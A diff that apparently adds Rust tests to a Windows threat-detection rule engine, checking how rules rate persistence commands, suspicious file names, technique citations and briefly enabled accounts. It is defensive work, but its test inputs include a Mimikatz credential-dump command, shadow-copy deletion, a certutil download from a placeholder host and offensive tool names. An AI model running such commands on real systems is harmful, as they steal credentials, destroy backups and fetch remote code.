@@ -174,3 +174,77 @@ fn a_scripts_tasks_are_movement_only_on_another_computer() {
     );
     assert_eq!(correlated(2, calling("192.0.2.7")), [""; 0]);
 }
+
+fn alerts(text: &str) -> Vec<&'static Rule> {
+    hits(text).into_iter().filter(|rule| rule.level >= Level::Medium).collect()
+}
+
+#[test]
+fn a_command_that_is_only_stored_is_persistence_and_nothing_else() {
+    let payloads = [
+        r"m.exe sekurlsa::logonpasswords",
+        "vssadmin delete shadows /all",
+        "certutil -urlcache -f http://a.example/b",
+    ];
+    let storing = [
+        r#"at 13:00 "PAYLOAD""#,
+        r#"schtasks /create /tn a /tr "PAYLOAD" /sc daily"#,
+        r#"reg add HKCU\Software\Microsoft\Windows\CurrentVersion\Run /v a /d "PAYLOAD""#,
+        r#"sc create a binPath= "PAYLOAD""#,
+    ];
+    let is_persistence = |rule: &&Rule| rule.tactics.iter().any(|tactic| tactic == "persistence");
+    for (payload, command) in
+        payloads.into_iter().flat_map(|payload| storing.map(|command| (payload, command)))
+    {
+        let stored = command.replace("PAYLOAD", payload);
+        let found = alerts(&stored);
+        assert!(found.iter().all(is_persistence), "{stored}: {found:#?}");
+        assert!(found.iter().any(|rule| rule.title.contains("to run later")), "{stored}");
+        assert!(!alerts(&format!("cmd /c {stored} & {payload}")).iter().all(is_persistence), "{stored}");
+    }
+}
+
+#[test]
+fn a_file_name_alone_is_no_more_than_medium() {
+    let names = [
+        "mimikatz.exe",
+        "SharpHound.exe",
+        "JuicyPotato.exe",
+        "svch0st.exe",
+        "lsass.exe",
+        "a.pdf.exe",
+        "lsass.dmp",
+        "a.kirbi",
+    ];
+    for name in names {
+        let records =
+            ["@Sysmon 1 ¦ Image", "@Sysmon 11 ¦ TargetFilename", "@prefetch ¦ process", "@amcache ¦ path"];
+        let found = records.into_iter().flat_map(|start| hits(&format!(r"{start}=C:\Users\kim\{name}")));
+        assert_eq!(found.map(|rule| rule.level).max(), Some(Level::Medium), "{name}");
+    }
+}
+
+#[test]
+fn every_rule_loads_and_cites_its_techniques() {
+    assert_eq!(RULES.skipped(), []);
+    for rule in RULES.rules() {
+        for technique in &rule.techniques {
+            let page = format!("/techniques/{}/", technique.replace('.', "/"));
+            assert!(rule.references.iter().any(|address| address.ends_with(&page)), "{}", rule.title);
+        }
+    }
+}
+
+#[test]
+fn a_short_lived_account_matters_only_if_it_was_ever_enabled() {
+    let life = |events: &[u32]| {
+        correlated(
+            2,
+            events
+                .iter()
+                .map(|id| format!("@Security {id} ¦ TargetSid=S-1-5-21-1-2-3-1110 ¦ TargetUserName=a")),
+        )
+    };
+    assert_eq!(life(&[4720, 4722, 4726]), ["An account was created, enabled and deleted within minutes"]);
+    assert_eq!(life(&[4720, 4726]), [""; 0]);
+}
